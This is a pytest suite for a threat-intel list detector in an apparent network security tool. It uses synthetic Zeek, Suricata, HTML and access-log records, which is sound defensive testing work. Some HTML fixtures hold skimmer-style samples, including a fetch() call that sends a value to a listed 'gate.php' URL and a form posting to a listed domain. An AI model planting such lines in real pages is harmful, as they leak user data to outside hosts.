"""Lists against traffic and pages, and other sensors' alerts."""

import json
from dataclasses import replace

import pytest

from tests.support import ROOT, batches_of, findings_among, scanned, watch_records
from tests.synthetic.captures import START_S
from threatsift import UsageError
from threatsift.detectors.intel.detector import ListDetector
from threatsift.engine.driver import Driver
from threatsift.engine.planning import Planner
from threatsift.models.folder import load_model
from threatsift.records.needs import Offer
from threatsift.records.settings import Settings

HOST, BAD, RESOLVER = "10.1.2.3", "203.0.113.77", "10.0.0.53"
JA3, JA4 = "0123456789abcdef" * 2, "t13d1516h2_8daaf6152771_02713d6af862"
SILENT = {"conn_state": "S0", "orig_pkts": 1, "orig_bytes": 0, "resp_pkts": 0, "resp_bytes": 0}


def record(path, src=HOST, dst=BAD, port=443, at=0, src_port=50_000, **fields):
    ends = {"id.orig_h": src, "id.orig_p": src_port, "id.resp_h": dst, "id.resp_p": port}
    return {"_path": path, "ts": START_S + at + 0.25, "uid": "C1", **ends, **fields}


def conn(**fields):
    usual = {"proto": "tcp", "duration": 1.0, "conn_state": "SF", "orig_pkts": 9, "resp_pkts": 9}
    return record("conn", **usual | {"orig_bytes": 500, "resp_bytes": 900} | fields)


def dns(query, *answers, src=HOST, dst=RESOLVER):
    return record("dns", src, dst, 53, proto="udp", query=query, qtype=1, rcode=0, answers=list(answers))


def http(host, uri, **fields):
    return record("http", **{"dst": "198.18.0.1", "port": 80, "method": "GET", "host": host, "uri": uri} | fields)


def tls(name, **fields):
    return record("ssl", dst="198.18.0.1", server_name=name, **fields)


def alert(src, dst, signature="ET MALWARE Check-in", severity=1):
    ends = {"src_ip": src, "src_port": 50_000, "dest_ip": dst, "dest_port": 443, "proto": "TCP"}
    rule = {"signature": signature, "signature_id": 1, "severity": severity}
    return {"timestamp": "2026-01-05T10:00:00.25+0000", "event_type": "alert", **ends, "alert": rule}


@pytest.fixture
def files(tmp_path):
    def files(listed, *records):
        (tmp_path / "feed.txt").write_text(listed.replace(" ", "\n"))
        (tmp_path / "log.json").write_text("".join(json.dumps(each) + "\n" for each in records))
        return tmp_path / "log.json", tmp_path / "feed.txt"

    return files


@pytest.fixture
def matches(files):
    def matches(listed, *records, **options):
        log, feed = files(listed, *records)
        found, [report] = scanned(log, intel=feed, detectors=["intel"], **options)
        assert report.status == "ok", report.message
        return found

    return matches


@pytest.mark.slow
@pytest.mark.parametrize(
    ("listed", "seen", "contact"),
    [
        (BAD, conn(), "connected"),
        (BAD, conn(**SILENT), "tried"),
        (BAD, conn(conn_state="REJ", resp_pkts=1, orig_bytes=0, resp_bytes=0), "tried"),
        (BAD, conn(src=BAD, dst=HOST, src_port=443, port=50_000, conn_state="OTH"), "connected"),
        (BAD, conn(src=BAD, dst=HOST, port=22), "served"),
        (BAD, record("ssh", BAD, HOST, 22, auth_success=True, auth_attempts=1), "logged in"),
        (f"{BAD}:443", conn(), "connected"),
        (f"{BAD}:444", conn(), None),
        ("203.0.113.64/28", conn(), "connected"),
        ("203.0.113.80/28", conn(), None),
        ("2001:db8::/33", conn(dst="2001:db8:7fff::1"), "connected"),
        ("2001:db8::/33", conn(dst="2001:db8:8000::1"), None),
        ("10.0.0.0/8 224.0.0.0/3", conn(dst="224.0.0.251"), None),
        (HOST, conn(), "own"),
        ("bad.example", dns("A.b.BAD.example"), "looked up"),
        ("bad.example", dns("notbad.example"), None),
        ("a.bad.example", dns("bad.example"), None),
        ("bad.example", dns("www.shop.example", "x.bad.example", "198.18.0.1"), "resolved"),
        (BAD, dns("www.shop.example", BAD), "resolved"),
        ("0.0.0.0 127.0.0.1", dns("blocked.example", "0.0.0.0"), None),
        ("bad.example", http("www.bad.example", "/"), "requested"),
        ("http://site.example:80/a.exe", http("site.example", "/a.exe?id=1"), "requested"),
        ("http://site.example/a.exe", http("site.example", "/a.exe.html"), None),
        ("http://site.example/a?id=1", http("site.example", "/a?id=2"), None),
        ("http://site.example/kit/", http("site.example", "/kit/b/c.php"), "requested"),
        ("http://198.18.0.1:8080/i", http("198.18.0.1:8080", "/i", port=8080), "requested"),
        (
            "http://site.example/a",
            http("site.example", "http://site.example/a", dst="10.0.0.8", port=3128),
            "requested",
        ),
        (f"{BAD}:443", http(f"{BAD}:443", f"{BAD}:443", method="CONNECT", dst="10.0.0.8", port=3128), "requested"),
        ("bad.example", tls("api.bad.example"), "greeted"),
        ("https://bad.example", tls("bad.example"), "greeted"),
        ("https://code.example/someone/a.exe", tls("code.example"), None),
        (JA3.upper(), tls("a.example", ja3=JA3), "resembled"),
        (JA4, tls("a.example", ja4=JA4), "resembled"),
    ],
)
def test_what_matches(matches, listed, seen, contact):
    found = matches(listed, seen)
    assert [(each.subject, *each.details["contacts"]) for each in found] == [(HOST, contact)] * bool(contact)
    assert all(each.alert and each.verdict == "listed" for each in found)


def test_one_finding_for_each_host_and_indicator(matches):
    records = dns("a.bad.example"), dns("b.bad.example"), tls("a.bad.example"), dns("bad.example", src="10.1.2.4")
    found = {each.subject: each for each in matches("bad.example bad[.]example", *records)}
    assert found[HOST].details["contacts"] == {"greeted": 1, "looked up": 2}
    assert found[HOST].peer == "bad.example" and found[HOST].score > found["10.1.2.4"].score and len(found) == 2
    assert RESOLVER not in [each.value for each in found["10.1.2.4"].observables]


def test_a_listed_scanner_ranks_far_below_a_connection(files):
    refusal = conn(src="10.0.0.9", proto="icmp", src_port=3, port=3, **SILENT | {"conn_state": "OTH"})
    log, feed = files(BAD, conn(), conn(src=BAD, dst="10.0.0.9", port=23, **SILENT), refusal)
    found, [report] = scanned(log, intel=[feed], detectors=["intel"])
    assert [each.subject for each in found] == [HOST] and "1 weak contact" in report.message
    everything, _ = scanned(log, intel=[feed], detectors=["intel"], include_all=True)
    assert sorted((each.score, each.alert) for each in everything) == [(0.1, False), (0.9, True)]


def test_a_resolver_is_not_blamed_for_its_client(matches):
    forwarded = dns("bad.example", src=RESOLVER, dst="198.18.0.53")
    assert [each.subject for each in matches("bad.example", dns("bad.example"), forwarded)] == [HOST]
    assert [each.subject for each in matches("bad.example", forwarded)] == [RESOLVER]


def test_lists_join_whatever_is_chosen_and_are_each_named(files, tmp_path):
    log, feed = files(f"{BAD} nonsense", conn())
    (tmp_path / "other.txt").write_text(f"{BAD} # RAT\n")
    [finding], [report] = scanned(log, intel=[feed, tmp_path / "other.txt"], detectors=["ddos"])
    assert finding.details["lists"] == ["feed.txt", "other.txt"] and finding.details["contacts"] == {"connected": 1}
    assert "(RAT)" in finding.title and "feed.txt gave 1 indicator; left out: 1 unreadable" in report.message


def test_an_allow_list_silences_an_indicator(matches, tmp_path):
    (tmp_path / "allow").write_text("bad.example\n")
    found = matches(f"bad.example {BAD}", tls("a.bad.example"), conn(), allow=tmp_path / "allow")
    assert [each.peer for each in found] == [BAD]


def test_a_watch_opens_a_finding_once_and_closes_it(files):
    log, feed = files(BAD, conn(), conn(at=5), conn(at=10, dst="198.18.0.1"))
    found = findings_among(watch_records(log, intel=feed, detectors=("intel",)))
    assert [each.state for each in found] == ["open", "closed"] and found[0].id == found[1].id


def test_a_running_driver_follows_a_changed_list_and_reports_only_news(files):
    log, feed = files("other.example", conn())
    settings, [batch] = Settings(intel=feed), batches_of(log, "flows")
    planner, driver = Planner(settings), Driver(settings, "live", is_live=True)
    driver.prepare([load_model("intel")], Offer("zeek", ("flows",)))
    now_us = int(batch.list_times_us().max())
    assert not [*driver.update(batch), *driver.advance(now_us)]
    feed.write_text(BAD)
    planner.refresh_lists()
    assert [each.peer for each in (*driver.update(batch), *driver.advance(now_us))] == [BAD]
    assert not list(driver.advance(now_us + 120_000_000))
    assert not list(driver.advance(now_us + 25 * 3_600_000_000)) and not list(driver.finish())


def test_a_full_table_lets_the_scanners_go_first(files, monkeypatch):
    monkeypatch.setitem(ListDetector.tables, "listed", replace(ListDetector.tables["listed"], cap=10, spills=False))
    probes = (conn(src=BAD, dst=f"10.0.0.{number}", at=number, **SILENT) for number in range(1, 50))
    log, feed = files(BAD, conn(), *probes)
    found, [report] = scanned(log, intel=feed, detectors=["intel"], include_all=True)
    assert [each.subject for each in found if each.alert] == [HOST]
    assert len(found) < 15 and report.status == "ok"


@pytest.mark.parametrize(
    ("html", "contact"),
    [
        ('<form action="//x.bad.example/p"><a href="http://bad.example">', "posts"),
        ('<base href="https://bad.example/"><script src="a.js"></script>', "runs"),
        ('<meta http-equiv="Refresh" content="0; URL=https://bad.example/">', "redirects"),
        (r'<script>fetch("https:\/\/site.example\/gate.php?u=" + u)</script>', "mentions"),
        (f'<a href="http://{BAD}:81/">', "links"),
        ('<p>bad.example <a href="http://bad.example@good.example/"><a href="http://[">', None),
    ],
)
def test_what_a_page_refers_to(files, tmp_path, html, contact):
    _, feed = files(f"bad.example site.example/gate.php {BAD}")
    (tmp_path / "a.html").write_text(f"<!doctype html><html>{html}")
    found, [report] = scanned(tmp_path / "a.html", intel=feed, detectors=["intel"])
    assert [next(iter(each.details["contacts"])) for each in found] == [contact] * bool(contact)
    assert report.status == "ok"


def test_a_page_at_a_listed_url(files):
    _, feed = files("bad.example")
    table = b'{"url": "https://www.bad.example/login", "html": "<html><a href=/x>Hello</a></html>"}\n'
    [finding], _ = scanned(table, intel=feed, detectors=["intel"])
    assert finding.title == "Is at the listed domain bad[.]example"


def test_a_capture_is_matched_too(files):
    _, feed = files("0.0.0.0/1 128.0.0.0/1")
    found, _ = scanned(ROOT / "examples/flood.pcap.gz", intel=feed, detectors=["intel"])
    assert found and {each.details["kind"] for each in found} == {"network"}


def test_other_sensors_give_supporting_evidence_and_no_alert(files):
    log, _ = files("", alert(HOST, BAD), alert(HOST, BAD), alert(HOST, BAD, "ET INFO", 3), alert(BAD, "10.0.0.9"))
    found, _ = scanned(log, include_all=True, detectors=["intel"])
    assert [
        (each.subject, each.title, each.details["count"]) for each in sorted(found, key=lambda each: -each.score)
    ] == [
        (HOST, "Suricata: ET MALWARE Check-in", 2),
        ("10.0.0.9", "Suricata: ET MALWARE Check-in", 1),
        (HOST, "Suricata: ET INFO", 1),
    ]
    assert {(each.alert, each.verdict, each.details["sensor"]) for each in found} == {
        (False, "supporting evidence", "Suricata")
    }
    found, [report] = scanned(log)
    assert not found and "4 alerts of other sensors" in report.message


def test_a_notice_that_names_one_address(files, tmp_path):
    log, feed = files(
        BAD, conn(), {"_path": "notice", "ts": START_S, "note": "Scan::Port_Scan", "src": HOST, "msg": "x"}
    )
    found, _ = scanned(log, intel=feed, include_all=True, detectors=["intel"], together=True)
    assert {(each.subject, each.title) for each in found if not each.alert} == {(HOST, "Zeek: Scan::Port_Scan")}


@pytest.mark.parametrize(
    ("path", "cause"), [("https://feed.example/a", "downloads nothing"), ("absent", "No such file")]
)
def test_a_list_that_is_not_there_stops_the_scan(path, cause):
    with pytest.raises(UsageError, match=cause):
        scanned(ROOT / "examples/beacon.conn.json", intel=path)


@pytest.mark.slow
@pytest.mark.parametrize("listed", [BAD, "203.0.113.0/24"])
@pytest.mark.parametrize(("status", "contact"), [(200, "responded"), (301, "visited"), (404, "visited")])
def test_a_listed_visitor_in_an_access_log(files, listed, status, contact):
    line = '{} - - [05/Jan/2026:10:00:00 +0000] "POST /up.php HTTP/1.1" {} 12 "-" "curl"\n'
    log = (line.format(BAD, status) + line.format("198.18.0.7", 200)).encode()
    (finding,), _ = scanned(log, intel=files(f"{listed} 0.0.0.0/8 ::/8")[1], detectors=["intel"], include_all=True)
    assert (finding.subject, finding.peer, finding.alert) == ("web server", listed, status == 200)
    assert (finding.details["contacts"], finding.details["seen"]) == ({contact: 1}, ["POST /up.php"])
    assert {each.value for each in finding.observables} == {BAD, listed}
